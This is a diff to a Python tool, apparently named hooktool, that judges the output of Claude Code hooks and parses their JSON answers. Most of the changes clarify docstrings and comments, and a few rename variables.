-    `detail` is a fixed phrase. `program` comes from the hook's output, so it may be a secret.
+    `kind` is a category, such as "not-found" or "crash". `detail` is a phrase that is safe to log.
+    `program` is copied from the hook's stderr and may be a secret, so it becomes the detail only
+    after `name_the_program` has checked it.
     """
 
     def __init__(self, kind: str, detail: str = "a program", program: str = "") -> None:
@@ -1123,7 +1173,7 @@ class ErrorLine:
         self.text = text
         self.reporter, _, self.rest = text.partition(": ")
         self.place, _, self.message = self.rest.partition(": ")
-        self.is_numbered = self.place.removeprefix("line ").isdigit()
+        self.is_numbered = self.place.removeprefix("line ").isdigit()  # "3" or "line 3"
 
 
 def basename(path: str) -> str:
@@ -1135,9 +1185,9 @@ def contains_any(text: str, parts: Iterable[str]) -> bool:
 
 
 def interpreter_start_fault(line: ErrorLine, status: int) -> Fault | None:
-    """Recognise an interpreter's complaint that it could not open its script."""
+    """Return a fault if the line says that a script could not be opened or spawned."""
     if line.place.startswith("can't open file '"):  # Python
-        kind = "not-executable" if "Errno 13" in line.message else "not-found"
+        kind = "not-executable" if "Errno 13" in line.message else "not-found"  # 13 is EACCES
         script = line.place.removeprefix("can't open file '").partition("'")[0]
         return Fault(kind, program=script)
     if line.reporter == SPAWN_FAILED:
@@ -1145,13 +1195,13 @@ def interpreter_start_fault(line: ErrorLine, status: int) -> Fault | None:
         return Fault(kind, program=line.text.partition("'")[2].removesuffix("'"))
     if status == 2 and line.text.startswith(UNOPENED_SCRIPT):
         return Fault("not-found")
-    if status == 1 and line.text.startswith("Error: Cannot find module '"):
+    if status == 1 and line.text.startswith("Error: Cannot find module '"):  # Node
         return Fault("not-found", program=line.text.split("'")[1])
     return None
 
 
 def shell_start_fault(line: ErrorLine, status: int) -> Fault | None:
-    """Recognise a shell's complaint that it could not start something."""
+    """Return a fault if the line is a shell's message that a program could not be started."""
     is_from_a_shell = line.is_numbered or basename(line.reporter) in (*SHELLS, "env")
     if not (is_from_a_shell or "bad interpreter" in line.text):
         return None
@@ -1184,7 +1234,7 @@ def status_fault(status: int) -> Fault | None:
 
 
 def shell_crash(line: ErrorLine, command: str) -> Fault | None:
-    """Recognise a shell's own error, such as `hook.sh: line 3: syntax error`.
+    """Return a fault if the line is a shell's own error, such as `hook.sh: line 3: syntax error`.
 
     A hook that lints shell scripts prints such lines too. So if `command` is given, a line counts
     only when it comes from a shell or from a file that the command names.
@@ -1192,7 +1242,7 @@ def shell_crash(line: ErrorLine, command: str) -> Fault | None:
     reporter = basename(line.reporter)
     if command and reporter not in SHELLS and reporter not in command:
         return None
-    if not line.is_numbered and line.place != "-c":
+    if not line.is_numbered and line.place != "-c":  # as in `bash: -c: line 1: syntax error`
         return None
     is_unfinished = line.message.startswith(("Bad substitution", "unexpected EOF"))
     if is_unfinished or "yntax error" in line.message:  # dash writes "Syntax", bash "syntax"
@@ -1203,28 +1253,36 @@ def shell_crash(line: ErrorLine, command: str) -> Fault | None:
 
 
 def exception_crash(line: ErrorLine, status: int, stderr: str) -> Fault | None:
-    """Recognise the last line of a Python or JavaScript traceback."""
-    name = line.reporter.rpartition(".")[2]  # its module is left out, as that could be anything
+    """Return a fault if the line names the exception of a Python or JavaScript traceback."""
+    # The name is logged, so drop the module path and accept only a short, plain class name.
+    name = line.reporter.rpartition(".")[2]
     is_exception = name.endswith(("Error", "Exception")) and name.isalpha() and len(name) <= 40
     if status != 1 or not is_exception or " " in line.reporter:
         return None
-    has_traceback = '  File "' in stderr or "\n    at " in stderr
+    has_traceback = '  File "' in stderr or "\n    at " in stderr  # Python or JavaScript
     return Fault("crash", name) if has_traceback else None
 
 
 def payload_parse_fault(stderr: str, own_errors: Sequence[str]) -> Fault | None:
-    """Recognise a hook that could not parse its payload, went on with nothing, and exited 0."""
+    """Return a fault if stderr shows that a hook which exited 0 failed to parse its payload.
+
+    `own_errors` lists the parser messages that can be blamed on the payload: see
+    `own_parse_errors`.
+    """
     if "jq: " in stderr and " compile error" in stderr:
         return Fault("crash", "its jq filter does not compile")
-    lines = f"\n{stderr}"  # so that a message that must begin a line is found on the first, too
+    lines = f"\n{stderr}"  # lets a fragment that starts with a newline match the first line too
     if contains_any(lines, PARSE_ERRORS) and contains_any(lines, own_errors):
         return Fault("crash", UNPARSED)
     return None
 
 
 def find_fault(status: int, stderr: str, command: str, own_errors: Sequence[str]) -> Fault | None:
-    """Work out from a hook's status and stderr whether it failed, and why."""
-    if len(stderr) >= 16384:  # of a long one, read only the start and the end
+    """Return the fault that a hook's exit code and stderr show, or None.
+
+    `command` is passed to `shell_crash`, and `own_errors` to `payload_parse_fault`.
+    """
+    if len(stderr) >= 16384:  # search only the start and the end of a long stderr
         stderr = f"{stderr[:8192]}\n{stderr[-8192:]}"
     lines = list(map(ErrorLine, stderr.rstrip().split("\n")))
     for line in lines:
@@ -1241,10 +1299,10 @@ def find_fault(status: int, stderr: str, command: str, own_errors: Sequence[str]
 
 
 # --- Answers ---
-# What the client takes from a hook's stdout.
+# An answer is the JSON object that a hook prints on stdout. This is how Claude Code reads it.
 
 EFFECTS = ("pass", "ask", "block")  # from the weakest to the strongest
-JS_SPACE = " \t\n\r\v\f\xa0\u2028\u2029\u3000\ufeff"
+JS_SPACE = " \t\n\r\v\f\xa0\u2028\u2029\u3000\ufeff"  # white space that JavaScript trims
 # The client discards a whole answer when a field that it knows has another type or value.
 ANSWER_FIELDS: Json = {
     "continue": bool,
@@ -1256,7 +1314,7 @@ ANSWER_FIELDS: Json = {
     "terminalSequence": str,
     "hookSpecificOutput": {"additionalContext": str},
 }
-SPECIFIC_FIELDS: Json = {
+SPECIFIC_FIELDS: Json = {  # the same for the fields inside hookSpecificOutput, by event
     "PreToolUse": {
         "permissionDecision": ("allow", "deny", "ask", "defer"),
         "permissionDecisionReason": str,
@@ -1266,15 +1324,16 @@ SPECIFIC_FIELDS: Json = {
         "decision": {"behavior": ("allow", "deny"), "message": str, "interrupt": bool}
     },
 }
-PERMISSION_EFFECTS = {"deny": "block", "ask": "ask", "defer": "ask"}
+PERMISSION_EFFECTS = {"deny": "block", "ask": "ask", "defer": "ask"}  # by permissionDecision
+# The events whose answer can have a permissionDecision.
 PERMISSION_EVENTS = ("PreToolUse", "PreSkillShellCommand", "PreModelSwitch")
 NO_SPECIFIC_EVENTS = """ConfigChange DirectoryAdded InstructionsLoaded Interrupt PostCompact
     PreCompact SessionEnd StopFailure TaskCompleted TaskCreated TeammateIdle
     WorktreeRemove""".split()  # the events that take no hookSpecificOutput
 NO_CONTEXT_EVENTS = """CwdChanged Elicitation ElicitationResult FileChanged MessageDisplay
     PermissionDenied PermissionRequest PreModelSwitch PreSkillShellCommand
-    WorktreeCreate""".split()  # the events that take it, but no additionalContext in it
-PLAIN_CONTEXT_EVENTS = (
+    WorktreeCreate""".split()  # the events whose hookSpecificOutput takes no additionalContext
+PLAIN_CONTEXT_EVENTS = (  # where plain text on stdout is added to the model's context
     "SessionStart",
     "UserPromptSubmit",
     "UserPromptExpansion",
@@ -1287,8 +1346,8 @@ STDOUT_IGNORED_EVENTS = (  # where plain text on stdout never reaches the model
     *FEEDBACK_EVENTS,
     *STOP_EVENTS,
 )
-MAX_CONTEXT = 10_000
-REQUIRED_INPUT = {  # text that a tool's input must have
+MAX_CONTEXT = 10_000  # characters; Claude Code cuts longer context to a preview
+REQUIRED_INPUT = {  # the string fields that each tool's input must have
     "Agent": ("description", "prompt"),
     "Bash": ("command",),
     "Edit": ("file_path", "old_string", "new_string"),
@@ -1307,6 +1366,7 @@ SPECIFIC_ONLY = {  # fields that work only inside hookSpecificOutput, with their
     "additionalContext": "additionalContext",
     "additional_context": "additionalContext",
 }
+# The keys that Claude Code knows inside hookSpecificOutput, besides hookEventName.
 SPECIFIC_KEYS = """action additionalContext classifierContext content decision displayContent
     initialUserMessage permissionDecision permissionDecisionReason reloadSkills retry sessionTitle
     suppressOriginalPrompt updatedInput updatedMCPToolOutput updatedToolOutput watchPaths
@@ -1315,7 +1375,7 @@ IGNORED_REFUSAL = "a refusal in keys that the client ignores here"
 REFUSING_WORDS = ("block", "blocked", "deny", "denied", "reject", "rejected", "ask")
 APPROVING_WORDS = ("allow", "allowed", "approve", "approved", "ok", "permit", "proceed")
 
-# Output that goes nowhere, as the log and the report word it.
+# Messages for the log and the report, about hook output that Claude Code discards.
 CONTEXT_CUT = "its context is cut to a preview past 10,000 characters"
 OUTPUT_UNSEEN = "the model never sees its output"
 REASON_UNSEEN = "its reason is on stdout, and the model sees only stderr"
@@ -1323,15 +1383,15 @@ REWRITE_LOST = "its rewrite was lost to a slower hook's"
 
 
 class Result:
-    """How a hook ended."""
+    """The raw facts of one finished hook run. `judge` interprets them as a Verdict."""
 
     def __init__(
         self,
-        status: int | None,  # negative for a signal; None if it was cut off
+        status: int | None,  # exit code; negative for a signal; None if timed out or interrupted
         stdout: str = "",
         stderr: str = "",
         *,
-        went_quiet: bool = False,  # a child that it left held its output open
+        went_quiet: bool = False,  # the hook exited, but a leftover child kept its output open
         one_shot: bool = False,  # whether the session is a `claude -p`
         tool: str = "",  # the tool that the hook was asked about
     ) -> None:
@@ -1341,16 +1401,19 @@ class Result:
         self.went_quiet = went_quiet
         self.one_shot = one_shot
         self.tool = tool
-        self.signalled_itself = False
-        # `add_disk_facts` fills in these, since `judge` may not.
+        self.signalled_itself = False  # the hook sent a signal to its own process group
+        # `add_disk_facts` sets these two, because `judge` must not read the disk.
         self.names_no_folder = False  # a WorktreeCreate hook printed a path that does not exist
-        self.edits_broken_json: bool | None = None  # None if the edited file is not known
+        # Whether the tool call left a JSON file that does not parse. None if that is unknown.
+        self.edits_broken_json: bool | None = None
 
 
 class Answer:
-    """What the client takes from a hook's stdout.
+    """A hook's stdout, as Claude Code parses it.
 
-    `flaw` says what is wrong with it. If it is `rejected`, the client counts that as an error.
+    `fields` is the JSON object, and `specific` its hookSpecificOutput. `flaw` describes a mistake
+    in the output, or is "". `rejected` means that Claude Code discards the answer and counts that
+    as a hook error.
     """
 
     def __init__(self, fields: Json, flaw: str = "", rejected: bool = False) -> None:
@@ -1363,14 +1426,14 @@ class Answer:
         return str(self.specific.get("permissionDecisionReason") or self.fields.get("reason") or "")
 
     def new_input(self, event: str) -> Json | None:
-        """Return the input that the answer puts in place of the tool's, if any."""
-        found = None
+        """Return the `updatedInput` that replaces the tool's input, or None."""
+        updated_input = None
         if event == "PermissionRequest":
             # On this event an empty object changes nothing.
-            found = dig(self.specific, "decision", "updatedInput") or None
+            updated_input = dig(self.specific, "decision", "updatedInput") or None
         elif event in PERMISSION_EVENTS:
-            found = self.specific.get("updatedInput")
-        return found if isinstance(found, dict) else None
+            updated_input = self.specific.get("updatedInput")
+        return updated_input if isinstance(updated_input, dict) else None
 
     def allows(self, event: str) -> bool:
         """Whether the answer skips the permission prompt."""
@@ -1382,11 +1445,11 @@ class Answer:
         return is_approval or self.specific.get("permissionDecision") == "allow"
 
 
-NO_ANSWER = Answer({})
+NO_ANSWER = Answer({})  # stdout was empty or plain text; test for it with `is`
 
 
 def read_answer(event: str, stdout: str) -> Answer:
-    """Parse a hook's stdout. The client takes it for JSON only if it is all one object."""
+    """Parse a hook's stdout. Claude Code reads it as JSON only if the whole of it is one object."""
     text = stdout.strip(JS_SPACE)
     if not (text.startswith("{") and text.endswith("}")):
         return read_plain_text(event, text)
@@ -1401,7 +1464,7 @@ def read_answer(event: str, stdout: str) -> Answer:
 
 
 def why_rejected(event: str, answer: Answer) -> str:
-    """Say why the client discards a whole JSON answer, if it does."""
+    """Return why Claude Code discards a whole JSON answer, or "" if it accepts the answer."""
     if "hookSpecificOutput" in answer.fields:
         if event in NO_SPECIFIC_EVENTS:
             return "this event takes no hookSpecificOutput"
@@ -1418,24 +1481,29 @@ def why_rejected(event: str, answer: Answer) -> str:
 
 
 def misplaced_field(event: str, answer: Answer) -> str:
-    """Name a field that stands where the client ignores it, unless it is in the right place too."""
+    """Describe a field that is placed where Claude Code ignores it, or return "".
+
+    Nothing is reported if the answer blocks or asks anyway, or has the field in the right place
+    too.
+    """
     if effect_of(event, answer) != "pass":
         return ""
-    for key, own_name in SPECIFIC_ONLY.items():
-        if answer.fields.get(key) and own_name not in answer.specific:
+    for key, specific_key in SPECIFIC_ONLY.items():
+        if answer.fields.get(key) and specific_key not in answer.specific:
             return f"{key} outside hookSpecificOutput"
     if answer.specific.get("additionalContext") and event in NO_CONTEXT_EVENTS:
         return "this event takes no additionalContext"
-    if len(answer.specific) > 1 and not answer.specific.keys() & SPECIFIC_KEYS:
+    has_more_than_event_name = len(answer.specific) > 1  # one key is the required hookEventName
+    if has_more_than_event_name and not answer.specific.keys() & SPECIFIC_KEYS:
         return "hookSpecificOutput has no field that the client knows"
-    has_own_decision = answer.fields.keys() & ("decision", "behavior")
-    if event == "PermissionRequest" and has_own_decision and not answer.specific:
+    has_top_level_decision = answer.fields.keys() & ("decision", "behavior")
+    if event == "PermissionRequest" and has_top_level_decision and not answer.specific:
         return "this event takes its decision in hookSpecificOutput"
     return ""
 
 
 def ignored_refusal(event: str, answer: Answer) -> str:
-    """Return IGNORED_REFUSAL if the answer tries to refuse, but in no way that the client heeds."""
+    """Return IGNORED_REFUSAL if the answer tries to refuse in a way that has no effect, else ""."""
     if effect_of(event, answer) != "pass" or answer.fields.get("continue") is False:
         return ""
     if is_feedback(event, answer):
@@ -1461,35 +1529,42 @@ def says_no(key: str, value: Any) -> bool:
 
 
 def can_decide(event: str) -> bool:
+    """Whether a hook on this event can refuse the action."""
     return event in BLOCKING_EVENTS or event == "PermissionRequest"
 
 
 def is_feedback(event: str, answer: Answer) -> bool:
-    """Whether the answer is a "block" after the tool has run, which only speaks to the model."""
+    """Whether the answer is a "block" after the tool has run: only a message to the model."""
     return event in FEEDBACK_EVENTS and answer.fields.get("decision") == "block"
 
 
 def read_plain_text(event: str, text: str) -> Answer:
-    """Read output that is not one JSON object. A refusal hidden in it is a flaw."""
-    tight = text.replace(" ", "")
+    """Return the Answer for stdout that is not one JSON object.
+
+    Claude Code ignores a JSON refusal that has other output around it, so that is a flaw.
+    """
+    without_spaces = text.replace(" ", "")
     refusals = ('"permissionDecision":"deny"', '"permissionDecision":"ask"', '"decision":"block"')
-    if contains_any(tight, refusals) and event in BLOCKING_EVENTS:
+    if contains_any(without_spaces, refusals) and event in BLOCKING_EVENTS:
         return Answer({}, "other output around the JSON answer")
     return NO_ANSWER
 
 
 def read_broken_json(text: str) -> Answer:
-    """Read output that is in braces but does not parse. It may hold one object on each line."""
+    """Return the Answer for stdout that starts and ends with braces but does not parse.
+
+    Claude Code rejects it, unless each line is a JSON object without any answer field.
+    """
     lines = [json_or_none(line) for line in text.split("\n") if line.strip()]
     if not all(isinstance(line, dict) for line in lines):
         return Answer({}, "invalid JSON", rejected=True)
     if any(ANSWER_FIELDS.keys() & line for line in lines):
         return Answer({}, "more than one JSON answer", rejected=True)
-    return NO_ANSWER  # the client takes such lines for a log
+    return NO_ANSWER  # Claude Code treats such lines as log output
 
 
 def effect_of(event: str, answer: Answer) -> str:
-    """Return the effect of a JSON answer, whatever the exit status."""
+    """Return the effect ("pass", "ask" or "block") of a JSON answer, ignoring the exit code."""
     if answer.fields.get("continue") is False:
         if event in STOP_EVENTS:
             return "pass"
@@ -1521,20 +1596,23 @@ def context_in(event: str, result: Result, answer: Answer) -> str:
 
 
 def what_it_did(event: str, result: Result, answer: Answer, effect: str) -> tuple[str, ...]:
-    """List what the client takes from an answer, besides its effect."""
+    """Return which of "allow", "stop", "rewrite", "context" and "feedback" the hook did."""
     changes_the_call = answer.new_input(event) is not None or "updatedToolOutput" in answer.specific
-    taken = {
+    actions = {
         "allow": effect == "pass" and answer.allows(event),
         "stop": answer.fields.get("continue") is False,
         "rewrite": effect != "block" and changes_the_call,
         "context": context_in(event, result, answer),
         "feedback": is_feedback(event, answer) or (event in FEEDBACK_EVENTS and result.status == 2),
     }
-    return tuple(word for word in taken if taken[word])
+    return tuple(action for action in actions if actions[action])
 
 
 def what_was_lost(event: str, result: Result, answer: Answer) -> str | None:
-    """Name any output that goes nowhere. That is no fault: a formatter may print what it likes."""
+    """Return a message about hook output that Claude Code discards, or None.
+
+    Lost output is not a fault: a formatter, for example, may print text that nobody needs.
+    """
     if len(context_in(event, result, answer)) > MAX_CONTEXT:
         return CONTEXT_CUT
     if not result.stdout.strip():
@@ -1553,18 +1631,26 @@ def what_was_lost(event: str, result: Result, answer: Answer) -> str | None:
 
 
 class Verdict:
-    """`effect` is what the client does, and `fault` is why the hook did not do its job."""
+    """What `judge` concludes from a Result.
+
+    `effect` is what Claude Code does: "pass", "ask" or "block". `fault` is why the hook did not do
+    its job, or None.
+    """
 
     def __init__(self, effect: str, fault: Fault | None = None, answer: Answer = NO_ANSWER) -> None:
         self.effect = effect
         self.fault = fault
         self.answer = answer
-        self.did: tuple[str, ...] = ()
-        self.lost: str | None = None
+        self.did: tuple[str, ...] = ()  # from `what_it_did`
+        self.lost: str | None = None  # from `what_was_lost`
 
 
 def in_background(handler: Json, result: Result) -> bool:
-    """Whether the client goes on without waiting, as the handler or the first line asks."""
+    """Whether Claude Code continues without waiting for the hook's answer.
+
+    A hook asks for that in its handler, or by printing {"async": true} as its first line.
+    "asyncRewake" does not count under `claude -p`.
+    """
     first_line = result.stdout.partition("\n")[0]
     if '"async"' in first_line and dig(json_or_none(first_line), "async") is True:
         return True
@@ -1574,17 +1660,19 @@ def in_background(handler: Json, result: Result) -> bool:
 
 
 def fails_closed(event: str, handler: Json) -> bool:
-    is_heeded = can_decide(event) and event not in NEVER_FAIL_CLOSED
-    return is_heeded and handler.get("onFailure") == "block"
+    """Whether a failure of this hook blocks the action, because of `"onFailure": "block"`."""
+    event_supports_it = can_decide(event) and event not in NEVER_FAIL_CLOSED
+    return event_supports_it and handler.get("onFailure") == "block"
 
 
 def judge(event: str, handler: Json, result: Result) -> Verdict:
-    """Say what the client does with a finished hook, and whether the hook failed."""
+    """Return the Verdict on a finished hook: what Claude Code does, and whether the hook failed."""
     if result.status is None:
         return judge_killed(event, handler, result)
     fault = None
     if result.status not in (0, 2) or result.stderr:
-        # On other events a hook may be a linter, whose shell errors are about the user's files.
+        # Except on PreToolUse, the hook may be a linter that prints shell errors about the user's
+        # files. Given the command, `shell_crash` counts only the hook's own errors.
         command = "" if event == "PreToolUse" else str(handler.get("command", ""))
         fault = find_fault(result.status, result.stderr, command, own_parse_errors(event, result))
     if in_background(handler, result):
@@ -1607,9 +1695,9 @@ def own_parse_errors(event: str, result: Result) -> Sequence[str]:
 
     A hook that checks files or runs tests may print a parser's error about something else.
     """
-    if result.edits_broken_json:  # any of them may be about the edited file
+    if result.edits_broken_json:  # any parse error may be about the edited file
         return ()
-    if result.edits_broken_json is False:  # a test run may quote a parser, but hardly jq
+    if result.edits_broken_json is False:  # a test run may print parse errors, but rarely jq's
         return (*PAYLOAD_DAMAGE, *JQ_PARSE_ERRORS)
     if event in STOP_EVENTS or is_editing_tool(result.tool):
         return PAYLOAD_DAMAGE
@@ -1617,7 +1705,10 @@ def own_parse_errors(event: str, result: Result) -> Sequence[str]:
 
 
 def judge_killed(event: str, handler: Json, result: Result) -> Verdict:
-    """Judge a hook that timed out. The call goes ahead, unless the hook fails closed."""
+    """Judge a hook that timed out or was interrupted.
+
+    The action goes ahead, unless the hook fails closed or the event is PreModelSwitch.
+    """
     detail = "timed out or interrupted"
     if event in SHORT_TIMEOUTS and "timeout" not in handler:
         detail += f"; {event} allows {SHORT_TIMEOUTS[event]} s by default"
@@ -1628,7 +1719,10 @@ def judge_killed(event: str, handler: Json, result: Result) -> Verdict:
 
 
 def answer_outweighs_fault(fault: Fault, event: str, result: Result, answer: Answer) -> bool:
-    """Whether a valid objection excuses a parse error, or a signal that the hook sent itself."""
+    """Whether to drop a fault because the hook still gave a valid refusal or feedback.
+
+    Only two faults are dropped: a parse error, and a signal that the hook sent to itself.
+    """
     if effect_of(event, answer) == "pass" and not is_feedback(event, answer):
         return False
     return fault.detail == UNPARSED or (fault.kind == "killed" and result.signalled_itself)
@@ -1642,6 +1736,8 @@ def unexpected_status(status: int | None, expected: tuple[int, ...]) -> Fault | 
 
 def judge_exit_2(event: str, result: Result, answer: Answer, fault: Fault | None) -> Verdict:
     """Judge exit 2 on an event that can be blocked."""
+    # Python and dash also exit 2 when their script is missing. On the events below, Claude Code
+    # recognises that message and does not block.
     looks_missing = not result.stdout.strip() and "no such file" in result.stderr.lower()
     if looks_missing and event in (*STOP_EVENTS, "TaskCompleted"):
         return Verdict("pass", fault or Fault("exit-status", "exit 2 taken for a missing script"))
@@ -1668,7 +1764,7 @@ def judge_answer(
 
 
 def blocking_flaw(event: str, result: Result, answer: Answer) -> str:
-    """Name what makes the client refuse the call, though the hook did not mean it to."""
+    """Return the mistake that makes Claude Code block when the hook did not mean to, or ""."""
     if is_cut_off(event, result, answer):
         return "a leftover child held the output open"
     if event == "WorktreeCreate" and result.status == 0 and not names_a_worktree(result, answer):
@@ -1679,7 +1775,7 @@ def blocking_flaw(event: str, result: Result, answer: Answer) -> str:
 
 
 def input_flaw(tool: str, new_input: Json) -> str:
-    """Say why a tool cannot take the `updatedInput` of an answer, or return ""."""
+    """Return why the tool rejects an answer's `updatedInput`, or "" if the input is valid."""
     for key in REQUIRED_INPUT.get(tool, ()):
         if not isinstance(new_input.get(key), str):
             return f"updatedInput replaces the whole input, and lacks {key}"
@@ -1689,13 +1785,18 @@ def input_flaw(tool: str, new_input: Json) -> str:
 
 
 def names_a_worktree(result: Result, answer: Answer) -> bool:
+    """Whether a WorktreeCreate hook gave the new worktree's path, as plain text or in JSON."""
     if answer is NO_ANSWER:
         return bool(result.stdout.strip()) and not result.names_no_folder
     return bool(answer.specific.get("worktreePath"))
 
 
 def is_cut_off(event: str, result: Result, answer: Answer) -> bool:
-    """Whether the client stopped waiting for the end of the output, and distrusts what it has."""
+    """Whether Claude Code blocks a tool call because it never saw the end of the hook's output.
+
+    It stops waiting when a leftover child keeps the output open. It then distrusts both an
+    unfinished JSON object and an "allow".
+    """
     if event != "PreToolUse" or not result.went_quiet:
         return False
     text = result.stdout.strip()
@@ -1716,8 +1817,8 @@ def failure_blocks(event: str, handler: Json, result: Result, answer: Answer) ->
 
 # --- System ---
 
-MAX_FILE = 8 << 20
-FILE_TYPE, REGULAR, SOCKET = 0o170000, 0o100000, 0o140000
+MAX_FILE = 8 << 20  # bytes
+FILE_TYPE, REGULAR, SOCKET = 0o170000, 0o100000, 0o140000  # S_IFMT, S_IFREG, S_IFSOCK
 
 
 class ExpectedError(Exception):
@@ -1725,7 +1826,7 @@ class ExpectedError(Exception):
 
 
 def attempt(function: Callable[..., Any], *args: Any) -> Any:
-    """Return the function's result, or None if it fails. No error may take a hook down."""
+    """Return `function(*args)`, or None on any exception. Our errors must never break a hook."""
     try:
         return function(*args)
     except Exception:
@@ -1747,18 +1848,22 @@ def getenv(name: str) -> str:
 
 
 def our_path(name: str = "") -> str:
+    """Return the path of a file in hooktool's own folder, ~/.claude/hooktool."""
     return f"{getenv('HOME')}/.claude/hooktool/{name}"
 
 
 def config_dir() -> str:
+    """Return Claude Code's user configuration folder."""
     return getenv("CLAUDE_CONFIG_DIR") or f"{getenv('HOME')}/.claude"
 
 
 def current_folder() -> str:
+    """Return the working directory, or a placeholder if it is unavailable (deleted, say)."""
     return attempt(posix.getcwd) or "/nonexistent"
 
 
 def digest(text: str) -> str:
+    """Return a short hash of the text: 12 hex digits."""
     from _blake2 import blake2s
 
     return blake2s(text.encode(errors="surrogatepass"), digest_size=6).hexdigest()
@@ -1784,10 +1889,12 @@ def join_path(folder: str, path: str) -> str:
 
 
 def is_inside(path: str, folder: str) -> bool:
+    """Whether the path is the folder itself or lies below it. Symlinks are not resolved."""
     return f"{path}/".startswith(folder.rstrip("/") + "/")
 
 
 def ancestors(path: str) -> Iterator[str]:
+    """Yield an absolute path itself, then each parent up to "/"."""
     yield path
     while path != "/":
         path = parent(path)
@@ -1798,7 +1905,7 @@ MAX_LINKS = 40
 
 
 def real_path(path: str, links: int = MAX_LINKS) -> str:
-    """`os.path.realpath`, following at most `links` symlinks."""
+    """`os.path.realpath`, following at most `links` symlinks. `links=0` only normalises."""
     if not path.startswith("/"):
         path = f"{posix.getcwd()}/{path}"
     names_left = path.split("/")[::-1]  # reversed, so that `pop` gives the next
@@ -1820,9 +1927,10 @@ def real_path(path: str, links: int = MAX_LINKS) -> str:
 
 
 def open_regular(path: str, flags: int) -> int:
-    """Open a regular file, and raise OSError for anything else. A FIFO does not make it wait.
+    """Open a regular file and return its descriptor. Never blocks, even on a FIFO.
 
-    The check is on the descriptor, since a look at the path first could be raced.
+    Raise OSError for any other type of file, and for writing to a file with several hard links. The
+    descriptor is checked, because the path could change between a check and the open.
     """
     fd = posix.open(path, flags | posix.O_NONBLOCK, 0o600)
     status = posix.fstat(fd)
@@ -1859,7 +1967,10 @@ def write_all(fd: int, data: bytes) -> None:
 
 
 def write_disposable(path: str, data: bytes) -> None:
-    """Replace a file of ours that can be made again. A hook must never wait for a lock."""
+    """Atomically replace a file that hooktool can regenerate, such as a cache.
+
+    No lock is taken, because a hook must never wait for one.
+    """
     attempt(posix.mkdir, parent(path), 0o700)
     temporary = f"{parent(path)}/.{basename(path)}.{posix.getpid()}.hooktool-tmp"
     try:
@@ -1872,10 +1983,10 @@ def write_disposable(path: str, data: bytes) -> None:
 
 
 def bytecode_hash(body: bytes) -> bytes:
-    """Hash marshalled data. Another minor version of Python gets another hash."""
+    """Return an 8-byte hash of marshalled data. It differs between minor versions of Python."""
     from _imp import source_hash
 
-    return source_hash(sys.hexversion & ~0xFF00, body)  # the mask drops the 4 of 3.12.4
+    return source_hash(sys.hexversion & ~0xFF00, body)  # ignore the micro version: the 4 of 3.12.4
 
 
 def load_runtime_cache(name: str) -> Any:
@@ -1888,15 +1999,19 @@ def load_runtime_cache(name: str) -> Any:
 
 
 def save_runtime_cache(name: str, value: Any) -> None:
+    """Save a value as its `bytecode_hash` followed by the marshalled data. Ignore write errors."""
     body = marshal.dumps(value)
     attempt(write_disposable, our_path(f"cache/{name}"), bytecode_hash(body) + body)
 
 
-NO_FILE = (0, 0)
+NO_FILE = (0, 0)  # the `file_state` of a missing file
 
 
 def file_state(path: str) -> tuple[int, int]:
-    """Return a file's ctime and inode. The inode shows a link that now leads to an older file."""
+    """Return (ctime in nanoseconds, inode) for cache validation, or NO_FILE.
+
+    The inode reveals a symlink that has been pointed at another, older file.
+    """
     try:
         status = posix.stat(path)
     except (OSError, ValueError):  # a ValueError is a name that no file can have
@@ -1911,21 +2026,23 @@ def file_identity(path: str) -> tuple[int, int] | None:
 
 
 def nearest_entry(path: str) -> str:
-    """Return the path if it exists, even as a dangling link, or else its nearest ancestor."""
-    return next(each for each in ancestors(path) if attempt(posix.lstat, each))
+    """Return the path if it exists, even as a dangling link, else its nearest existing parent."""
+    return next(candidate for candidate in ancestors(path) if attempt(posix.lstat, candidate))
 
 
 def is_settled(changed: int) -> bool:
-    """Whether a file's ctime, in nanoseconds, is so far from now that a new change would alter it.
+    """Whether a file with this ctime, in nanoseconds, is safe to cache.
 
-    Until then the file must not be cached, as two changes in one tick get the same ctime.
+    Two changes within one tick of the file system's clock get the same ctime. So a cache can detect
+    the next change only once the ctime is more than a tick away from now.
     """
-    has_fraction = changed % 10**9  # some disks count only whole seconds
+    has_fraction = changed % 10**9  # some file systems store only whole seconds
     tick = 50_000_000 if has_fraction else 2 * 10**9
     return abs(time.time_ns() - changed) > tick
 
 
 def unknown_python(error: Exception) -> ExpectedError:
+    """Build the error for a Python whose private APIs differ from what hooktool expects."""
     return ExpectedError(
         f"Python {sys.version.split()[0]} has changed an internal call that hooktool needs "
         f"({error}). Use another Python, or a newer hooktool. Your hooks still run."
@@ -1933,7 +2050,10 @@ def unknown_python(error: Exception) -> ExpectedError:
 
 
 def require_supported_python() -> None:
-    """Try out Python's private calls that we use. A later failure would look like a bad file."""
+    """Raise ExpectedError unless the private Python APIs that hooktool calls still work.
+
+    Without this early check, such a failure would later be mistaken for a bad file.
+    """
     try:
         parse_json(dump_json({"digest": digest(""), "seal": bytecode_hash(b"").hex()}))
     except Exception as error:
@@ -1948,11 +2068,15 @@ PROJECT_MARKS = (".claude/settings.json", ".claude/settings.local.json", ".git")
 
 
 def start_dir() -> str:
+    """Return the real path of the folder in which the Claude Code session started."""
     return real_path(getenv("CLAUDE_PROJECT_DIR") or ".")
 
 
 def nearest_with(start: str, marks: Sequence[str]) -> str | None:
-    """Return the first folder upwards that has one of `marks`. HOME counts only as `start`."""
+    """Return the nearest folder, from `start` upwards, that contains one of `marks`, or None.
+
+    The search stops below HOME, so HOME itself is tested only when it is `start`.
+    """
     home = None
     for folder in ancestors(start):
         if any(exists(f"{folder}/{mark}") for mark in marks):
@@ -1968,7 +2092,7 @@ def project_root(start: str) -> str:
 
 
 def git_checkout(path: object) -> str | None:
-    """Return the top of the checkout that holds a path."""
+    """Return the root of the git checkout that contains a path, or None."""
     return nearest_with(str(path), (".git",))
 
 
@@ -1977,7 +2101,7 @@ def read_git_file(path: str) -> str:
 
 
 def main_checkout(checkout: str) -> str:
-    """Return the checkout that a linked git worktree belongs to. Any other checkout is its own."""
+    """Return the main checkout of a linked git worktree. Return any other checkout unchanged."""
     pointer = read_git_file(f"{checkout}/.git")
     if not pointer.startswith("gitdir: "):
         return checkout
@@ -1988,7 +2112,8 @@ def main_checkout(checkout: str) -> str:
     repository = real_path(join_path(git_dir, common_dir))
     if repository.endswith("/.git"):
         return repository.removesuffix("/.git")
-    # A submodule's files lie apart from its repository, whose config says where.
+    # A worktree of a submodule: the repository is under .git/modules, and core.worktree in its
+    # config gives the location of the main checkout.
     config = read_git_file(f"{repository}/config")
